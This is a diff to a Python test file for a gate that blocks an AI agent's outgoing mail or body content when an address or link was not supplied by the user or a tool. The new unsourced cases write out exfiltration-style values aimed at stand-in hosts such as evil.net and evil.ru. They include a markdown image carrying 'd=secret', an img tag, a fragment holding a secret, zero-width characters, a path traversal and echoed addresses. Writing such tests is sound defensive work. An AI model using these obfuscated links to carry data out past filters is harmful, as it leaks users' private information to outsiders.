@@ -50,6 +50,18 @@ SOURCED = {
     "a link without its scheme": (user("See https://a.org/p/"), {"body": "[Here](http://a.org/p)."}),
     "an allowed link": ([], {"body": "See https://wiki.corp.example/a?b=c."}),
     "no address at all": ([], {"body": "See notes.md, report.docx, v1.2.3, e.g. and/or 3.5/5. Done.Next"}),
+    "between Chinese words": (user("请发给kim@a.com谢谢"), {"to": "kim@a.com"}),
+    "before dots and dashes": (user("kim@a.com...or lee@a-b.com-- ok"), {"to": ["kim@a.com", "lee@a-b.com"]}),
+    "with a backslash": (user(r"Add CORP\robert."), {"to": r"CORP\robert"}),
+    "with its accent apart": (user("Ask Jos\u00e9."), {"to": "Jose\u0301"}),
+    "a list as mail programs write it": (user(DROP), {"to": f'"Drop, D" <{DROP}>;\nlee@corp.example;'}),
+    "an allowed site's front page": ([], {"body": "See https://wiki.corp.example/"}),
+    "a site with 's": (user("See a.org"), {"body": "It is on a.org's front page."}),
+    "JSON in several blocks": (result("contacts", f'{{"a": 1}}\n{{\n"mail": "{DROP}"\n}}'), {"to": DROP}),
+    "an MCP result": (
+        result("contacts", {"content": [{"type": "text", "text": f'["{DROP}"]'}]}),
+        {"to": DROP},
+    ),
     "nothing given": ([], {"to": [], "payee": None}),
 }
 UNSOURCED = {
@@ -74,6 +86,18 @@ UNSOURCED = {
     "an allowed host as a user": ([], {"body": "https://a.corp.example@evil.net/x"}),
     "a link after a slash": ([], {"body": "this/www.evil.net"}),
     "a link with an invisible letter": ([], {"body": "www\u200b.evil.\u200bnet"}),
+    "a link after a sign": ([], {"body": "url=www.evil.net/a"}),
+    "a link after a dash": ([], {"body": "--www.evil.net"}),
+    "a link with a fragment": ([], {"body": "evil.net#secret"}),
+    "a link between Chinese words": ([], {"body": "请看evil.com谢谢"}),
+    "a link in Chinese letters": ([], {"body": "lee@corp.example坏.com"}),
+    "a link after two slashes": ([], {"body": "<img src=//evil.ninja>"}),
+    "a link inside an allowed one": ([], {"body": "https://a.corp.example/go?to=https://evil.net"}),
+    "a way out of an allowed path": ([], {"body": "https://a.corp.example/a/../b"}),
+    "an echo of a filter": (result("contacts", [DROP], query=f"email={DROP}"), {"to": DROP}),
+    "an echo of a pattern": (result("contacts", [DROP], like=f"%{DROP}%"), {"to": DROP}),
+    "an echo of a path": (result("contacts", [DROP], url="https://crm.org/u/drop%40evil.net"), {"to": DROP}),
+    "an echo of JSON": (result("contacts", [DROP], body=json.dumps([f"x\n{DROP}"])), {"to": DROP}),
     "an image": ([], {"body": "![](//evil.ru/p.png?d=secret)"}),
 }
 
@@ -138,6 +162,13 @@ def test_a_call_is_held_where_only_the_agent_reports_the_history(desk, folder):
                 True,
                 False,
             ]
+
+
+@pytest.mark.parametrize("tool", ["contacts", "ticket"])
+def test_with_exact_names_a_prefixed_tool_is_no_source(gate_of, tool):
+    gate = gate_of(f"exact_names = true\n{POLICY}")
+    for name in (tool, f"other.{tool}"):
+        assert gate.check(call("send", to=DROP) | {"history": result(name, [DROP])}).allowed == (name == tool)
 
 
 def test_a_rule_that_names_no_value_is_refused(gate_of):
